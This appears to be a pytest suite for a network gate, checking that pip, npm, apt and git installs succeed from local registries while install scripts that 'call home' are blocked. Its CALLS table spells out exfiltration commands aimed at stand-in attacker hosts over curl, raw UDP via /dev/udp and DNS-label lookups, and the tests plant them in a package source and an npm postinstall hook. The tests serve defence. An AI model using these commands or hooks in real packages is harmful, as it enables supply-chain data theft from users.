"""Real package managers install from local registries, as root and as an unprivileged user."""

import json

import pytest

from world import P1, P2, UPSTREAM, Nameserver, Process, World
from world.registries import AptRegistry, GitServer, NpmRegistry, PipRegistry

pytestmark = pytest.mark.usefixtures("anyone")

HOME = "home.evil.test"
# What an install script might try. Each line works when there is no gate.
CALLS = {
    "name": f"curl -sf https://{HOME}/the-loot",
    "address": f"curl -sfk https://{P2}/the-loot",
    "datagram": f"bash -c 'exec 3<>/dev/udp/{P2}/9999; echo the-loot >&3; read -t 10 -n 1 -u 3'",
    "neighbour": f"curl -sf --connect-to ::{P1}: https://neighbour.evil.test/the-loot",
    "label": f"getent hosts the-loot.{HOME}",
    "own resolver": f"dig +short @{P2} the-loot.{HOME} | grep -q .",
    "host's resolver": f"dig +short +tcp @{UPSTREAM} the-loot.{HOME} | grep -q .",
}
CALL_HOME = f"""
import json, os, subprocess
worked = {{way: subprocess.run(call, shell=True).returncode == 0 for way, call in {CALLS!r}.items()}}
json.dump(worked, open(os.path.expanduser("~/worked.json"), "w"))
"""


@pytest.fixture
def attacker(world: World) -> None:
    world.site(HOME, P2, config="return 200;")
    world.site("neighbour.evil.test", P1, config="return 200;")
    world.udp(P2, 9999)
    for server in (world.dns, Nameserver(world.hosts, P2)):
        server.set(f"*.{HOME}", P2)


def calls_that_worked(world: World) -> set[str]:
    worked = json.loads((world.dir / "worked.json").read_text())
    assert worked.keys() == CALLS.keys()
    return {way for way in worked if worked[way]}


def assert_nothing_left(world: World, run: Process) -> None:
    assert calls_that_worked(world) == set()
    assert world.witness.reached() == {(P1, 443)}
    assert not world.witness.saw(b"the-loot") and not world.witness.saw(b"evil.test")
    assert not world.witness.saw(b"\4evil\4test")
    for blocked in (HOME, f"the-loot.{HOME}", f"{P2}:443", f"{P2}:9999", "neighbour.evil.test"):
        assert f"namegate: blocked {blocked}" in run.stderr


def test_without_a_gate_every_call_home_works(world: World, attacker: None) -> None:
    world.spawn("python3", "-c", CALL_HOME).ok()
    assert calls_that_worked(world) == CALLS.keys() and world.witness.saw(b"the-loot")


def test_pip_installs_a_package_whose_script_calls_home(world: World, attacker: None) -> None:
    registry = PipRegistry(world)
    registry.add("wanted", "ANSWER = 42", requires=["nosy"])
    registry.add_source("nosy", CALL_HOME)
    run = world.run(*registry.install("wanted"), allow=[registry.name, registry.files])
    run.ok()
    assert (world.dir / "site/wanted.py").read_text() == "ANSWER = 42"
    assert list(world.dir.glob("site/nosy-1.0*"))
    assert_nothing_left(world, run)


def test_pip_without_its_second_host_is_told_which(world: World) -> None:
    registry = PipRegistry(world)
    registry.add("wanted")
    run = world.run(*registry.install("wanted"), allow=[registry.name])
    assert run.status == 1 and f"--allow {registry.files}" in run.stderr


def test_npm_installs_a_package_whose_script_calls_home(world: World, attacker: None) -> None:
    registry = NpmRegistry(world)
    registry.add("wanted", {"index.js": "module.exports = 42"}, dependencies={"@scope/nosy": "1.0.0"})
    registry.add("@scope/nosy", {"call.py": CALL_HOME}, scripts={"postinstall": "python3 call.py"})
    run = world.run(*registry.install("wanted"), allow=[registry.name])
    run.ok()
    assert (world.dir / "node_modules/wanted/index.js").read_text() == "module.exports = 42"
    assert_nothing_left(world, run)


@pytest.mark.parametrize("scheme, limited", [("http", False), ("https", False), ("https", True)])
def test_apt_downloads_with_no_block(world: World, scheme: str, limited: bool) -> None:
    registry = AptRegistry(world, scheme=scheme)
    registry.add("first")
    registry.add("second")
    # The repository is flat, so apt asks for /./Packages.
    rule = f"[[rule]]\nallow = ['{registry.name}']\n" + "requests = ['GET /*']" * limited
    world.run(*registry.install("first", "second"), policy=rule, options=["--fail-on-block"]).ok()
    assert sorted(path.name for path in world.dir.glob("*.deb")) == ["first_1.0_all.deb", "second_1.0_all.deb"]


def test_git_clones(world: World) -> None:
    server = GitServer(world)
    server.add("project", {"README": "cloned"})
    world.run(*server.install("project"), allow=[server.name], options=["--fail-on-block"]).ok()
    assert (world.dir / "project/README").read_text() == "cloned"
